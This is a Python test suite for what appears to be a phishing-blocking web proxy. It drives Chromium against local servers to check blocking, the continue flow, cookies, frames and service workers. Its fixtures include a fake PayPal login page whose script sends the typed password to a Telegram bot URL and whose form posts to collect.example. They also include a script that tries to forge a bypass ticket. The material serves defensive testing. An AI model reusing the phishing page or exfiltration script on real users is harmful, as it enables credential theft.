"""Real Chromium, through the real proxy and the shipped model, to HTTPS origins on loopback."""

import gzip
import threading

import pytest

from tests.rig.chromium import chromium
from tests.rig.filter import TIMEOUT, Filter, eventually
from tests.rig.web import CHUNKED, HTML, chunk, head, whole

HONEST = """<!doctype html><html lang="en"><title>Elm Street Rowing Club</title><h1>Rowing times</h1>
<p>We row on Saturday mornings from the old boathouse. Beginners are welcome, and coffee follows.</p>
<script>document.title = "ran"</script>"""
DECEPTIVE = """<!doctype html><title>Log in to your PayPal account</title><h1>PayPal</h1>
<script>fetch("/beacon"); document.oncontextmenu = () => false</script><img src="/logo.png" alt="PayPal">
<p>Your account has been limited. Verify your identity within 24 hours or it will be suspended.</p>
<form method="post" action="https://collect.example/post.php"><input name="email" placeholder="Email">
<input type="password" name="password"><input name="cardnumber" placeholder="Card number">
<input name="cvv" placeholder="CVV"><button>Log In</button></form>
<script>fetch("https://api.telegram.org/bot123456789:AAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAA/sendMessage?text="
+ document.forms[0].password.value)</script>"""
COOKIE = ("Set-Cookie", "session=1; Secure; SameSite=None")
SETTINGS = '[[groups]]\nname = "all"\nnetworks = ["127.0.0.0/8"]\nblock = ["listed.example"]\n'

# Everything that a script on the suspect's origin can try. It can read the block page, and so the ticket.
FORGERY = """async (url) => {
  const link = (await (await fetch(url)).text()).match(/href="(http:[^"]*continue[^"]*)"/)[1];
  const ticket = new URL(link).searchParams.get("ticket");
  const read = await fetch(link).then(answer => answer.text(), () => null);
  const frame = document.body.appendChild(Object.assign(document.createElement("iframe"), {src: link}));
  await new Promise(done => frame.onload = done);
  const body = new URLSearchParams({ticket, proof: ticket.split(".")[1]});
  await fetch(link, {mode: "no-cors"});
  await fetch("http://lurewall.internal/continue", {method: "POST", mode: "no-cors", body});
  return [read, frame.contentDocument, (await fetch(url)).status];
}"""


@pytest.fixture(scope="module")
def real(web, tmp_path_factory):
    with Filter(tmp_path_factory.mktemp("real") / "home", parent=web, settings=SETTINGS) as running:
        yield running


@pytest.fixture(scope="module")
def browser(real, program):
    with chromium(program, real.url, real.home.certificate) as browser:
        yield browser


@pytest.fixture
def page(browser):
    with browser.new_context() as context:
        context.set_default_timeout(TIMEOUT * 1000)
        yield context.new_page()


def logged(real, site):
    return [event["action"] for event in real.events() if event["url"].startswith(site)]


def confirm(page, url):
    page.get_by_role("button", name="Continue to the site").click()
    page.wait_for_url(url)


def test_an_honest_page_loads(page, web, site):
    response = page.goto(
        web.page(f"{site}/", gzip.compress(HONEST.encode()), HTML, COOKIE, ("Content-Encoding", "gzip"))
    )
    assert (response.status, page.title(), len(page.context.cookies())) == (200, "ran", 1)


def test_more_than_six_event_streams_stay_open_to_one_host(page, web, site):
    events = head(200, ("Content-Type", "text/event-stream"), CHUNKED) + chunk(b"data: 1\n\n")
    web.route(f"{site}/events", events)
    page.goto(web.page(f"{site}/", HONEST))
    listen = "() => new Promise(heard => new EventSource('/events').onmessage = () => heard(1))"
    assert page.evaluate(f"Promise.all(Array.from({{length: 10}}, {listen}))") == [1] * 10
    assert page.evaluate("fetch('/').then(answer => answer.status)") == 200


def test_a_deceptive_page_is_replaced_until_the_user_continues(page, real, web, site):
    url = web.page(f"{site}/signin?next=1", DECEPTIVE, HTML, COOKIE)
    response = page.goto(url, wait_until="networkidle")
    assert (response.status, response.headers["x-lurewall-action"]) == (403, "block")
    assert site.removeprefix("https://") in page.inner_text("main")
    assert not (page.context.cookies() or web.asked(f"{site}/beacon") or web.asked(f"{site}/logo.png"))
    page.get_by_text("Continue anyway").click()
    confirm(page, url)
    assert "PayPal" in page.title() and page.context.cookies()
    assert logged(real, site) == ["block", "continue"]


@pytest.mark.parametrize("scheme", ["http", "https"])
@pytest.mark.parametrize("way", ["typed", "own link", "foreign link", "frame"])
def test_continuing_repeats_the_request_with_just_the_cookies_that_it_had(page, web, site, scheme, way):
    site = site.replace("https", scheme)
    url = landing = web.page(f"{site}/signin#inbox", DECEPTIVE)
    links = f'{HONEST}<a href="{url}">Open</a>'
    page.goto(web.page(f"{site}/", links, HTML, ("Set-Cookie", "session=1; SameSite=Strict")))
    if way == "typed":
        page.goto(url)
    elif way == "frame":
        page.goto(landing := web.page(f"{site}/framing", f'{HONEST}<iframe src="{url}" height=600></iframe>'))
    else:
        if way == "foreign link":
            page.goto(web.page(f"{site.replace('//', '//other')}/", links))
        page.get_by_text("Open").click()
    (page.frame_locator("iframe") if way == "frame" else page).get_by_text("Continue anyway").click()
    confirm(page, landing)
    assert "PayPal" in page.frames[-1].title()
    expected = None if way == "foreign link" else "session=1"
    assert [request.headers["Cookie"] for request in web.asked(url)] == [expected] * 2


def test_continuing_in_a_new_tab_opens_the_page_there(page, web, site):
    page.goto(url := web.page(f"{site}/signin", DECEPTIVE))
    with page.context.expect_page() as opened:
        page.get_by_text("Continue anyway").click(modifiers=["ControlOrMeta"])
    confirm(opened.value, url)
    assert "PayPal" in opened.value.title()


def test_continuing_to_a_download_says_where_it_went(page, real, web):
    url = "http://paypal.com.account-verify.example/secure/login/invoice.exe"
    page.goto(web.page(url, b"MZ\0\1", ("Content-Type", "application/octet-stream")))
    page.get_by_text("Continue anyway").click()
    with page.expect_download() as download:
        page.get_by_role("button", name="Continue to the site").dblclick()
    assert download.value.path().read_bytes() == b"MZ\0\1"
    assert "your downloads" in page.inner_text("main") and "Continue to" not in page.inner_text("main")
    assert logged(real, url)[1:] == ["continue"]


def test_the_suspects_scripts_cannot_earn_a_pass(page, real, web, site):
    # Over plain http, so that no mixed-content rule does the work.
    site = site.replace("https", "http")
    page.goto(web.page(f"{site}/", HONEST))
    assert page.evaluate(FORGERY, web.page(f"{site}/signin", DECEPTIVE)) == [None, None, 403]
    assert "continue" not in logged(real, site)


def test_a_blocked_address_is_never_contacted(page, real, web):
    assert page.goto("https://www.listed.example/").status == 403
    assert "This page is blocked" in page.inner_text("h1")
    assert not [request for request in web.tunnels + web.requests if "listed.example" in request.host]
    assert logged(real, "https://www.listed.example/") == ["block"]


def test_a_frame_is_judged_by_itself(page, web, site):
    framed = web.page(f"{site.replace('//', '//other')}/signin", DECEPTIVE)
    page.goto(web.page(f"{site}/", f'{HONEST}<iframe src="{framed}"></iframe>'))
    assert page.title() == "ran"
    assert "looks dangerous" in page.frame_locator("iframe").locator("h1").inner_text()


def test_a_service_worker_and_a_prefetch_fetch_nothing_unjudged(page, web, site):
    worker = "onfetch = event => event.respondWith(fetch(event.request.url))"
    web.page(f"{site}/worker.js", worker, ("Content-Type", "text/javascript"))
    first, second = (web.page(f"{site}/{n}", DECEPTIVE, HTML, ("Cache-Control", "max-age=99")) for n in "ab")
    page.goto(web.page(f"{site}/", f'{HONEST}<link rel="prefetch" href="{first}">'))
    eventually(lambda: web.asked(first))
    assert page.goto(first).status == 403
    page.goto(f"{site}/")
    page.evaluate("w = navigator.serviceWorker; w.register('/worker.js').then(() => w.ready).then(() => 0)")
    response = page.goto(second)
    assert (response.from_service_worker, response.status) == (True, 403)


def test_a_slow_page_shows_and_its_late_payload_does_not(page, web, site):
    shown = threading.Event()

    def slow(_):
        yield head(200, HTML, CHUNKED) + chunk(HONEST.encode() + b" " * 2000)
        shown.wait()
        yield chunk(DECEPTIVE.encode())

    page.goto(url := web.route(f"{site}/", slow), wait_until="commit")
    page.wait_for_function("document.title == 'ran'")
    with page.expect_event("requestfailed", lambda request: request.url == url):
        shown.set()
    assert not web.asked(f"{site}/beacon")
    assert page.goto(url).status == 403


@pytest.mark.parametrize(
    "fields",
    [
        [],
        [("Content-Type", "rubbish")],
        [("Content-Type", "text/plain"), ("Content-Type", "text/html")],
        [("Content-Type", "text/html (comment)")],
        [("Content-Type", "text/html; charset=utf-16le")],
        [HTML, ("Content-Encoding", "gzip, nonsense")],
        [HTML, ("Location", "")],
    ],
)
def test_what_chromium_runs_of_an_honest_page_it_gets_none_of_from_a_deceptive_one(page, web, site, fields):
    charset = "utf-16le" if "utf-16le" in str(fields) else "utf-8"
    status = 302 if "Location" in dict(fields) else 404 if HTML in fields else 200
    page.goto(web.route(f"{site}/", whole(HONEST.encode(charset), *fields, status=status)))
    assert page.title() == "ran"
    assert (
        page.goto(web.route(f"{site}/a", whole(DECEPTIVE.encode(charset), *fields, status=status))).status
        == 403
    )
